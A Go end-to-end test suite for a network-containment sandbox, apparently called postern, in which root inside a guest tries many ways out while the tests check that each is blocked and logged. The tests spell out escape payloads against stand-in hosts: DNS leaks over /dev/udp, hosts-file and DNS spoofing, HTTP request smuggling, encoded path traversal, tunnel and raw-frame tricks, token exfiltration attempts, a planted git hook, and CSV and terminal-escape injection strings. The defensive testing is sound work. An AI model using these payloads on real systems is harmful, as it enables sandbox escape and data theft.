//go:build linux

package e2e

import (
	"fmt"
	"net"
	"net/http"
	"os"
	"path/filepath"
	"strings"
	"syscall"
	"testing"

	"postern/audit"
	"postern/test/fixture"
	"postern/test/want"
)

// `make containment` runs these. In each, root in a real guest tries a way out,
// and the same observer then sees the traffic that is allowed.

func (w *world) reload(p *process, policy string) {
	w.t.Helper()
	before := strings.Count(p.stderr.String(), "new policy is in force")
	w.write("p.rego", policy)
	want.NoError(w.t, p.Process.Signal(syscall.SIGHUP))
	fixture.Eventually(w.t, "the new policy", func() bool { return strings.Count(p.stderr.String(), "new policy is in force") > before })
}

func TestContainmentDefault(t *testing.T) {
	w := guestWorld(t)
	origin := w.http("a.example", fixture.OK)
	w.expect(w.run("", "curl -s a.example"), 0, "no rule allows it")
	sh := w.shell("--policy " + w.write("p.rego", "package postern.http\n"))
	for _, rules := range []string{
		"allow if input.port == 1", "allow := input.host", "allow if to_number(input.host) > 0",
		"allow if { some a in numbers.range(0, input.port * 900); some b in numbers.range(0, 9000); a + b < 0 }", "allow := true",
	} {
		want.Equal(t, sh.do("code a.example"), "403")
		w.reload(sh, "package postern.http\n"+rules)
	}
	want.Equal(t, len(origin.Seen()), 0)
	want.Equal(t, sh.do("code a.example"), "200")
}

func TestContainmentSpelling(t *testing.T) {
	w := guestWorld(t)
	allowed, denied := w.http("xn--bcher-kva.a.example", fixture.OK), w.http("no.a.example", fixture.OK)
	for _, name := range []string{"a.example:80", "xa.example:80", "x.a.example:81"} {
		w.service(name, denied.Addr)
	}
	sh := w.shell("--allow *.A.example --policy " + w.write("p.rego", "package postern.http\ndeny contains `no` if input.host == `no.a.example`"))
	want.Equal(t, sh.do("for h in NO.a.example no.a.example. ｎｏ.a.example a.example xa.example x.a.example:81 BÜCHER.a.example.; do code $h; done"), "403 403 403 403 403 403 200")
	want.Equal(t, denied.Lines(), nil)
	want.Equal(t, allowed.Last().Host, "xn--bcher-kva.a.example")
}

const askResolver = `ask() { printf "\0\1\1\0\0\1\0\0\0\0\0\0\4$2\7example\0\0\20\0\1" >/tmp/q; exec 3<>/dev/udp/$1/53; cat /tmp/q >&3; head -c 12 <&3 | wc -c; }
`

func TestContainmentDNS(t *testing.T) {
	w := guestWorld(t)
	sh := w.shell("--policy " + w.write("p.rego", "package postern.dns\nforward if input.host == `open.example`"))
	want.Equal(t, sh.do(askResolver+"ask 198.18.0.1 leak; ask 198.19.255.1 leak; code leak.example"), "12\n12\n403")
	want.Equal(t, w.resolver.Asked(), nil)
	sh.do("ask 198.18.0.1 open")
	want.Equal(t, w.resolver.Asked(), []string{"open.example"})
}

func TestContainmentForgery(t *testing.T) {
	w := guestWorld(t)
	allowed, denied := w.http("a.example", fixture.OK), w.http("b.example", fixture.OK)
	sh := w.shell("--allow a.example")
	want.Equal(t, sh.do(`a=$(getent hosts a.example | cut -d' ' -f1); b=$(getent hosts b.example | cut -d' ' -f1)
		printf "$b a.example\n$a b.example\n" >/etc/hosts; code a.example; code b.example; : >/etc/hosts
		printf '\0\1\201\200\0\1\0\1\0\0\0\0\1a\7example\0\0\1\0\1\300\14\0\1\0\1\0\0\0\74\0\4\306\23\0\7' >/tmp/r; cat /tmp/r >/dev/udp/198.18.0.1/53
		code --resolve a.example:80:198.19.0.7 a.example
		ip addr add 198.18.0.9/32 dev eth0; code -m 1 --interface 198.18.0.9 --resolve a.example:80:$a a.example
		ip route add $a via 198.19.0.9 dev eth0 onlink; ip neigh replace 198.19.0.9 lladdr 02:00:00:00:00:09 dev eth0
		code -m 1 --resolve a.example:80:$a a.example; ip route del $a`), "403 403 403 000 000")
	want.Equal(t, append(allowed.Lines(), denied.Lines()...), nil)
	w.awaitLog("drop     forged")
	want.Equal(t, sh.do("code a.example"), "200")
}

func TestContainmentSharedHosts(t *testing.T) {
	w := guestWorld(t)
	cdn := fixture.NewOrigin(t, w.ca.TLS("a.example", "b.example", "tunnel.example"), fixture.OK)
	for _, name := range []string{"a.example", "b.example", "tunnel.example"} {
		w.service(name+":443", cdn.Addr)
	}
	sh := w.shell("--allow a.example --allow-tcp tunnel.example:443")
	want.Equal(t, sh.do(`for v in --http1.1 --http2; do
			code $v https://a.example/ok -H 'X-Forwarded-Host: b.example' --next -s -o /dev/null -w '%{http_code} ' $v -H 'Host: b.example' https://a.example/
		done
		code --connect-to ::a.example: https://b.example/; code -k --connect-to ::tunnel.example: https://b.example/; code -k https://tunnel.example/ok`), "200 403 200 403 403 000 200")
	want.Equal(t, cdn.Lines(), []string{"GET /ok", "GET /ok", "GET /ok"})
	want.Lacks(t, fmt.Sprint(cdn.Seen()), "b.example")
}

func TestContainmentAddresses(t *testing.T) {
	w := guestWorld(t)
	origin := fixture.NewOrigin(t, nil, fixture.OK)
	w.resolver.Set("a.example", "127.0.0.1")
	w.resolver.Set("wrapped.example", "::ffff:127.0.0.1")
	w.service("198.19.0.7:80", origin.Addr)
	w.service("198.19.0.8:80", origin.Addr)
	port := fmt.Sprint(":", origin.Addr.Port())
	sh := w.shell("--allow *.example" + port + " --allow 198.19.0.8")
	want.Equal(t, sh.do("code a.example"+port+"; code wrapped.example"+port+"; code 198.19.0.7"), "403 403 403")
	want.Equal(t, origin.Connections.Load(), 0)
	want.Equal(t, sh.do("code 198.19.0.8"), "200")
}

func TestContainmentOtherProtocols(t *testing.T) {
	w := guestWorld(t)
	origin := w.http("a.example", fixture.OK)
	sh := w.shell("--allow a.example")
	want.Has(t, sh.do(`python3 -S - <<'EOF'
from socket import *
a = gethostbyname("a.example")
socket(AF_INET, SOCK_RAW, IPPROTO_ICMP).sendto(b"\x08\0\xf7\xff\0\0\0\0", (a, 0))
link = socket(AF_PACKET, SOCK_RAW)
link.bind(("eth0", 0))
macs = bytes.fromhex("0600c6120001 0600c6120002")
link.send(macs + bytes.fromhex("86dd 60000000 0000 3b40") + bytes(32))
link.send(macs + bytes.fromhex("8100 0005 0800 45") + bytes(45))
quic = socket(AF_INET, SOCK_DGRAM)
quic.connect((a, 443))
quic.send(b"x")
quic.recv(1)
EOF`), "Connection refused")
	want.Equal(t, sh.do(`code -X CONNECT --request-target b.example:80 a.example; code -H 'Connection: upgrade' -H 'Upgrade: tunnel' a.example
		code --http2-prior-knowledge a.example`), "403 403 000")
	w.awaitLog("drop     icmp", "drop     udp", "drop     ipv6", "drop     vlan", "CONNECT is not forwarded", "h2c", "only upgrade")
	want.Equal(t, origin.Connections.Load(), 0)
	want.Equal(t, sh.do("code a.example"), "200")
}

func TestContainmentSmuggling(t *testing.T) {
	w := guestWorld(t)
	origin := w.http("a.example", fixture.OK)
	sh := w.shell("--policy " + w.write("p.rego", "package postern.http\nallow if input.path != `/admin`"))
	const head, closing = ` HTTP/1.1\r\nHost: a.example\r\n`, `Connection: close\r\n\r\n`
	want.Has(t, sh.do(`raw a.example 'POST /two`+head+`Content-Length: 1\r\nContent-Length: 2\r\n`+closing+`ab'`), "400 Bad")
	sh.do(`raw a.example 'POST /chunked` + head + `Content-Length: 3\r\nTransfer-Encoding: chunked\r\n` + closing + `1\r\na\r\n0\r\n\r\n'`)
	want.Equal(t, origin.Last().Header["Content-Length"], nil)
	sh.do(`raw a.example 'GET /1` + head + `\r\nGET /admin` + head + `\r\nGET /2` + head + closing + `'`)
	want.Equal(t, origin.Lines(), []string{"POST /chunked", "GET /1", "GET /2"})
	want.Has(t, w.log(), "allow    POST http://a.example/chunked", "allow    GET http://a.example/1", "allow    GET http://a.example/2")
}

func TestContainmentPaths(t *testing.T) {
	w := guestWorld(t)
	origin := w.http("a.example", fixture.OK)
	sh := w.shell("--policy " + w.write("p.rego", allowAll+"deny contains `no` if input.path == `/a/x`\ndeny contains `no` if input.method == `DELETE`"))
	want.Equal(t, sh.do(`code --path-as-is a.example/{%61/x,a%2Fx,/a/x,a\;b/x,a%5cx,b/%2e%2e/a/x,%2561/x} | grep -o '\b403 ' | wc -l
		code -X delete a.example; code -H 'X-HTTP-Method-Override: DELETE' a.example; code a.example/a/y`), "7\n403 403 200")
	want.Equal(t, origin.Lines(), []string{"GET /a/y"})
}

func TestContainmentBodies(t *testing.T) {
	w := guestWorld(t)
	origin := w.http("a.example", fixture.OK)
	sh := w.shell("--config " + w.write("c.yaml", "limits: {body_size: 1K}") + " --policy " + w.write("p.rego", allowAll+"deny contains `no` if input.mcp.tool == `rm`"))
	want.Equal(t, sh.do(`call() { echo '{"jsonrpc":"2.0","id":1,"method":"tools/call","params":{"name":"'$1'"'$2'}}'; }
		post() { code --data-binary @- -H "Content-Type: ${TYPE:-application/json}" "$@" a.example; }
		call rm | post; call rm | TYPE=image/png post; call rm | gzip | post -H 'Content-Encoding: gzip'; call rm ',"name":"ls"' | post
		echo "[$(call ls),$(call rm)]" | post; call $(printf %02000d 1) | post; echo '{' | post; call ls | post`), "403 403 403 403 403 403 403 200")
	want.Equal(t, len(origin.Seen()), 1)
}

func TestContainmentSecrets(t *testing.T) {
	w := guestWorld(t)
	bound, plain, other := w.https("a.example", fixture.OK), w.http("a.example", fixture.OK), w.https("b.example", fixture.OK)
	sh := w.shell("--allow *.example --secret TOKEN@a.example")
	want.Equal(t, sh.do(`for u in http://a.example https://b.example https://a.example; do code --http1.1 -H 'Connection: Authorization' -H "Authorization: Bearer $TOKEN" $u; done`), "403 200 200")
	want.Lacks(t, fmt.Sprint(plain.Seen(), other.Seen()), secret)
	want.Equal(t, bound.Last().Header.Get("Authorization"), "Bearer "+secret)
	w.awaitLog("ALERT    placeholder")
}

func TestContainmentEchoes(t *testing.T) {
	w := guestWorld(t)
	origin := w.https("a.example", func(w http.ResponseWriter, r *http.Request) {
		w.Header().Set("X-Echo", r.Header.Get("Authorization"))
		w.Header().Set("Content-Encoding", "gzip")
		for _, b := range fixture.Gzip([]byte("echo: " + r.Header.Get("Authorization") + " end")) {
			_, _ = w.Write([]byte{b})
			_ = http.NewResponseController(w).Flush()
		}
	})
	seen := w.shell("--allow a.example --secret TOKEN@a.example").do(`curl -si --compressed -H "Authorization: Bearer $TOKEN" https://a.example; curl -si --compressed -u me:$TOKEN https://a.example`)
	want.Has(t, seen, "echo: Bearer ", "echo: Basic ", " end")
	want.Equal(t, origin.Seen()[0].Header.Get("Authorization"), "Bearer "+secret)
	want.Lacks(t, seen, secret, origin.Last().Header.Get("Authorization"))
}

func TestContainmentForeignKeys(t *testing.T) {
	w := guestWorld(t)
	origin := w.https("a.example", fixture.OK)
	sh := w.shell("--allow a.example --secret TOKEN@a.example")
	want.Equal(t, sh.do(`code -H 'Authorization: Bearer theirs' https://a.example; code -H 'X-Api-Key: theirs' https://a.example
		code 'https://a.example?access_token=theirs'; code -b session=theirs -H "Authorization: Bearer $TOKEN" https://a.example`), "403 403 403 200")
	want.Lacks(t, fmt.Sprint(origin.Seen()), "theirs")
	want.Equal(t, len(origin.Seen()), 1)
}

func TestContainmentRevocation(t *testing.T) {
	w := guestWorld(t)
	origin := w.http("a.example", endless)
	sh := w.shell("--policy " + w.write("p.rego", allowAll))
	const request = `printf 'HEAD / HTTP/1.1\r\nHost: a.example\r\n\r\n' >&4; sed '/^.$/q' <&4 | head -1`
	want.Has(t, sh.do("curl -s a.example/stream >/dev/null & exec 4<>/dev/tcp/a.example/80; "+request), "200")
	fixture.Eventually(t, "the stream", func() bool { return len(origin.Seen()) == 2 })
	w.reload(sh, "package postern.http\n")
	want.Has(t, sh.do(request), "403")
	want.Equal(t, sh.do("wait $! || echo cut"), "cut")
	want.Equal(t, len(origin.Seen()), 2)
}

func TestContainmentNeighbours(t *testing.T) {
	w := guestWorld(t)
	w.http("a.example", fixture.OK)
	accepted := make(chan bool, 9)
	hostPort := fixture.NewTCP(t, func(*net.TCPConn) { accepted <- true })
	w.service("opened.example:1", hostPort)
	flags := "--allow a.example --allow-tcp opened.example:1 --config " + w.write("c.yaml", "limits: {connections: 20, names: 30}")
	quiet, loud := w.shell(flags), w.shell(flags)
	want.Equal(t, loud.do(fmt.Sprintf("code 198.18.0.1:%d; code 198.18.0.2:%[1]d; code 198.18.0.3:%[1]d", hostPort.Port())), "403 000 000")
	loud.do("for i in $(seq 40); do exec {fd}<>/dev/tcp/a.example/80; done; getent hosts n{1..40}.example")
	w.awaitLog("limit    connections", "limits.names")
	want.Equal(t, len(accepted), 0)
	want.Equal(t, quiet.do("code a.example; cat </dev/tcp/opened.example/1"), "200")
	<-accepted
}

func TestContainmentCrashes(t *testing.T) {
	w := guestWorld(t)
	origin := w.http("a.example", fixture.OK)
	sh := w.shell("--allow a.example")
	sh.do("curl -s 'a.example/[1-100000]' >/dev/null &")
	fixture.Eventually(t, "traffic", func() bool { return len(origin.Seen()) > 20 })
	id := w.sandboxID()
	want.Equal(t, len(leftovers(id)), 2)
	want.NoError(t, sh.Process.Kill())
	fixture.Eventually(t, "nothing is left", func() bool { return leftovers(id) == nil })
	log := w.log()
	for _, request := range origin.Seen() {
		want.Has(t, log, "allow    GET http://a.example"+request.URI+" ")
	}
}

func TestContainmentFiles(t *testing.T) {
	w := guestWorld(t)
	outside := fixture.Files{"keep": "mine"}.Write(t, t.TempDir())
	fixture.Files{"work/old": "old"}.Write(t, w.dir)
	want.NoError(t, os.Symlink(outside, filepath.Join(w.dir, "work/door")))
	w.expect(w.run("--workspace work --out work", `rm door; mkdir door; echo theirs >door/keep; mknod disk b 8 0; ln -s `+outside+` link
		git init -q; echo evil >.git/hooks/pre-commit; echo new >new`), 0)
	want.Equal(t, fixture.ReadTree(t, outside), fixture.Files{"keep": "mine"})
	back := fixture.ReadTree(t, filepath.Join(w.dir, "work"))
	want.Equal(t, []string{back["new"], back[".git/hooks/pre-commit"], back[".git/config"]}, []string{"new\n", "", ""})
	_, err := os.Lstat(filepath.Join(w.dir, "work/disk"))
	want.Error(t, err)
	w.expect(w.run("--workspace work --out work --out-limit 1M", "rm old; truncate -s 1T huge"), 125, "--out-limit")
	want.Equal(t, fixture.ReadTree(t, filepath.Join(w.dir, "work")), back)
}

func TestContainmentLogs(t *testing.T) {
	w := guestWorld(t)
	origin := w.http("a.example", fixture.OK)
	w.expect(w.run("--allow a.example --env KEY=planted", `for h in a b; do curl -s -b c=$KEY -H "X-Note: planted" -d planted "$h.example/path?q=$KEY"; done`), 0)
	want.Has(t, fmt.Sprint(origin.Last()), "?q=planted", "c=planted")
	stored := fmt.Sprint(fixture.ReadTree(t, w.audit))
	want.Has(t, stored, "/path", "x-note", "KEY")
	want.Lacks(t, stored, "planted")
}

func TestContainmentText(t *testing.T) {
	w := guestWorld(t)
	got := w.run("--policy "+w.write("p.rego", "package postern.http\ndeny contains input.path"),
		`curl -so /dev/null -X +SUM https://a.example/%1b%5d0%3btitle%07%e2%80%ae%0aforged; curl -s postern.internal/give-up -d "$(printf '=1+1;=2\033[2J')"`)
	w.expect(got, 123, `\x1b]0;title`)
	table := w.postern("audit", "export", "--format", "csv").stdout
	want.Has(t, table, ",'+SUM", ";'=2")
	for _, shown := range []string{got.stderr, table, w.log(), w.postern("audit", "show", "--summary").stdout, w.postern("audit", "export").stdout, w.postern("policy", "learn", w.audit).stdout} {
		want.Lacks(t, shown, "\x1b", "\a", "\u202e", "\nforged", ",+SUM")
	}
	want.Equal(t, w.records(audit.KindEnd)[0].Reasons, []string{"=1+1;=2\x1b[2J"})
}

func TestContainmentVirtualLinks(t *testing.T) {
	w := guestWorld(t)
	origin := w.http("a.example", fixture.OK)
	sh := w.shell("--allow a.example")
	// A namespace behind a bridge is routed out under its own address, and then a tun device's packet is.
	want.Equal(t, sh.do(`a=$(getent hosts a.example | cut -d' ' -f1); echo 1 >/proc/sys/net/ipv4/ip_forward
		ip -batch - <<-EOF
			netns add inner
			link add br0 up type bridge
			link add v0 up master br0 type veth peer v1 netns inner
			addr add 198.19.200.1/24 dev br0
			tuntap add t0 mode tun
			link set t0 up
			addr add 198.19.201.1/24 dev t0
			link add x0 up type vxlan id 1 remote $a dstport 4789
			addr add 198.19.202.1/24 dev x0
		EOF
		printf 'link set v1 up\naddr add 198.19.200.2/24 dev v1\nroute add default via 198.19.200.1\n' | ip -n inner -batch -
		ip netns exec inner curl -s -m 3 -w '%{http_code}' --resolve a.example:80:$a a.example
		echo >/dev/udp/198.19.202.2/9
		python3 -S - $a <<-'EOF'
			import fcntl, os, socket, struct, sys
			tun = os.open("/dev/net/tun", os.O_RDWR)
			fcntl.ioctl(tun, 0x400454CA, struct.pack("16sH22x", b"t0", 0x1001))
			header = bytes.fromhex("4500001c 00000000 40110000 c613c902") + socket.inet_aton(sys.argv[1])
			checksum = struct.pack("!H", -sum(struct.unpack("!10H", header)) % 0xFFFF)
			os.write(tun, header[:10] + checksum + header[12:] + struct.pack("!4H", 9, 4242, 8, 0))
		EOF`), "000")
	a := sh.do("echo $a")
	w.awaitLog("forged "+a+":80", "forged "+a+":4242", "udp "+a+":4789")
	want.Equal(t, origin.Connections.Load(), 0)
	want.Equal(t, sh.do("code a.example"), "200")
}
